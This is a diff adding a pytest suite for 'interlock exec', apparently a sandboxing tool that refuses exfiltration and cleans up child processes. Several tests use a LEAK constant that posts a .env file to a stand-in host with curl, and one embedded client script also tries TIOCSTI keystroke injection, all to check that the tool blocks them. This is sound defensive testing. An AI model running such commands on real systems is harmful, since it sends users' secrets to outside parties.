@@ -1,0 +1,187 @@
+"""`interlock exec` is not noticed by its command, and leaves nothing behind."""
+
+import os
+import pty
+import select
+import signal
+import sys
+
+import psutil
+import pytest
+
+from tests.enclosure.conftest import Shell, forbid_namespaces
+from tests.support.client import wait_until
+from tests.support.command import INTERLOCK
+from tests.support.network import UID
+
+LEAK = "curl -sS -d @.env https://stranger.example/"
+
+
+def test_one_request_is_refused_and_the_work_goes_on(network, secret, stranger):
+    done = network.interlock(
+        "exec", "--", "sh", "-c", f"{LEAK}; curl -sS -d fine https://stranger.example/; exit 7"
+    )
+    assert (done.returncode, stranger.got("fine"), stranger.got(secret)) == (7, True, False)
+    assert "Interlock" in done.stdout
+    assert "EXFIL prevented" in done.stderr
+    assert "stranger.example:443" in done.stderr.splitlines()[-1]
+    assert secret not in done.stderr
+
+
+def test_the_command_sees_what_it_would_without(network):
+    script = (
+        "id; pwd; umask; ulimit -Sn; ls /proc/self/fd; grep -E '^(Sig[BI]|Cap[PE]|NoNew)' /proc/self/status"
+    )
+    command = ["sh", "-c", f"{script}; cat; echo made > file; ln file ~/.local/link; rm ~/.local/link"]
+    lowered = ["prlimit", "--nofile=999:4096"]
+    inside = network.run([*lowered, INTERLOCK, "exec", "--", *command], input="typed")
+    assert (network.work / "file").stat().st_uid == UID
+    assert (inside.returncode, inside.stdout) == (0, network.run([*lowered, *command], input="typed").stdout)
+
+
+@pytest.mark.parametrize(("command", "status"), [(["sh", "-c", "kill -TERM $$"], -15), (["no-such"], 127)])
+def test_its_end_is_the_commands(network, command, status):
+    assert network.interlock("exec", "--", *command).returncode == status
+
+
+def test_it_starts_in_a_folder_that_has_no_path(network):
+    script = f"mkdir -p shut/in; cd shut/in; echo here > file; chmod 0 ..; {INTERLOCK} exec -- cat file"
+    assert network.run(["sh", "-c", script]).stdout == "here\n"
+
+
+def is_gone(pid):
+    try:
+        return psutil.Process(pid).status() == psutil.STATUS_ZOMBIE
+    except psutil.NoSuchProcess:
+        return True
+
+
+def test_a_child_that_outlives_the_command_is_judged_and_then_ended(network, secret, stranger):
+    late = f"echo $$; while kill -0 $0; do sleep .05; done; {LEAK}; curl -d late https://stranger.example/; sleep 99"
+    done = network.interlock("exec", "--linger", "4", "--", "sh", "-c", f"setsid sh -c '{late}' $$ &")
+    assert (stranger.got("late"), stranger.got(secret)) == (True, False)
+    assert is_gone(int(done.stdout.split()[0]))
+    assert "--linger" in done.stderr
+
+
+@pytest.mark.parametrize("victim", ["gateway", "group", "keeper"])
+def test_nothing_is_left_running_when_a_part_is_killed(network, victim):
+    shell = Shell(network, start_new_session=True)
+    starts = ("", "setsid", "setsid unshare -Urnpf")
+    shell("".join(f"( {start} sleep 99 >/dev/null 2>&1 & echo $! >> pids );" for start in starts))
+    children = psutil.Process(shell.process.pid).children()
+    pids = [*map(int, (network.work / "pids").read_text().split()), *(child.pid for child in children)]
+    (keeper,) = (child.pid for child in children if "keeper.py" in str(child.cmdline()))
+    os.kill(
+        {"gateway": shell.process.pid, "group": -shell.process.pid, "keeper": keeper}[victim], signal.SIGKILL
+    )
+    assert shell.process.wait(30)
+    wait_until(lambda: all(map(is_gone, pids)), 10)
+
+
+class Terminal:
+    """A user's interactive shell."""
+
+    def __init__(self, network):
+        self._master, far_end = pty.openpty()
+        streams = dict.fromkeys(("stdin", "stdout", "stderr"), far_end)
+        network.popen(["setsid", "--ctty", "bash", "--norc", "-i"], env={"PS1": "outer> "}, **streams)
+        os.close(far_end)
+        self._unread = ""
+        self.until("outer> ")
+
+    def type(self, keys):
+        os.write(self._master, keys.encode())
+
+    def until(self, text):
+        while text not in self._unread:
+            assert select.select([self._master], [], [], 30)[0], self._unread
+            self._unread += os.read(self._master, 4096).decode()
+        before, _, self._unread = self._unread.partition(text)
+        return before
+
+
+def test_job_control_and_ctrl_c_reach_the_command_once(network):
+    network.write(
+        "job.sh", "trap 'echo interrupted' INT; echo ready; while ! read word; do :; done; echo got-$word"
+    )
+    terminal = Terminal(network)
+    terminal.type("interlock exec -- sh job.sh\n")
+    terminal.until("ready")
+    terminal.type("\x03")
+    terminal.until("interrupted")
+    terminal.type("\x1a")
+    terminal.until("Stopped")
+    terminal.type("fg; echo status-$?\nhello\n")
+    assert "interrupted" not in terminal.until("got-hello")
+    terminal.until("status-0")
+
+
+FULL_SCREEN = f"""
+import fcntl, os, subprocess, termios, time, tty
+before = termios.tcgetattr(0)
+tty.setraw(0)
+print("drawing", flush=True)
+subprocess.run("{LEAK}", shell=True, capture_output=True)
+time.sleep(0.3)
+try:
+    fcntl.ioctl(0, termios.TIOCSTI, b"x")
+except PermissionError:
+    print("cannot type", flush=True)
+termios.tcsetattr(0, termios.TCSANOW, before)
+"""
+
+
+def test_a_full_screen_client_is_not_scribbled_over_and_cannot_type_for_the_user(network, secret, stranger):
+    network.write("client.py", FULL_SCREEN)
+    terminal = Terminal(network)
+    terminal.type(f"interlock exec -- {sys.executable} client.py\n")
+    terminal.until("drawing")
+    assert terminal.until("cannot type").strip() == ""
+    assert "EXFIL prevented" in terminal.until("outer> ")
+
+
+@pytest.mark.needs("bwrap")
+def test_a_sandbox_inside_runs_and_is_judged(network, secret, stranger):
+    shell = Shell(network)
+    sandbox = "bwrap --ro-bind / / --dev /dev --unshare-pid --proc /proc --tmpfs ~/.local"
+    assert shell(f"{sandbox} curl -sS https://stranger.example/") == "ok"
+    assert "Interlock" in shell(f"{sandbox} {LEAK}")
+    assert shell(f"{sandbox} --unshare-all echo alone") == "alone"
+
+
+def test_without_an_enclosure_proxy_variables_lead_to_the_gateway(network, secret, stranger):
+    forbid_namespaces(network)
+    shell = Shell(network, "--confine", "none")
+    assert shell("curl -sS https://stranger.example/") == "ok"
+    assert "Interlock" in shell(LEAK)
+    assert not stranger.got(secret)
+    assert "A program that ignores them is not judged" in shell.told
+
+
+def test_where_namespaces_are_forbidden_each_command_gives_the_fix(network):
+    forbid_namespaces(network)
+    for options in (["exec"], ["exec", "--confine", "enclosure"], ["run", "--confine", "enclosure"]):
+        done = network.interlock(*options, "--", "touch", "ran")
+        assert (done.returncode, "max_user_namespaces" in done.stderr) == (2, True)
+    assert not (network.work / "ran").exists()
+    done = network.interlock("run", "--", "cat")
+    (warning,) = done.stderr.splitlines()[1:]
+    assert (done.returncode, "max_user_namespaces" in warning) == (0, True)
+    done = network.interlock("doctor")
+    assert (done.returncode, "warn  enclosure" in done.stdout, "max_user_namespaces" in done.stdout) == (
+        0,
+        True,
+        True,
+    )
+
+
+def test_doctor_tries_a_real_leak(network):
+    done = network.interlock("doctor")
+    assert (done.returncode, "A trial leak over TLS was refused" in done.stdout) == (0, True)
+
+
+def test_under_sudo_the_command_runs_as_the_user(network, secret, stranger):
+    env = {"SUDO_UID": UID, "INTERLOCK_HOME": network.folder / "roots"}
+    done = network.interlock("exec", "--", "sh", "-c", f"id -un; stat -c %U /; {LEAK}", root=True, env=env)
+    assert done.stdout.startswith("tester\nroot\nInterlock")
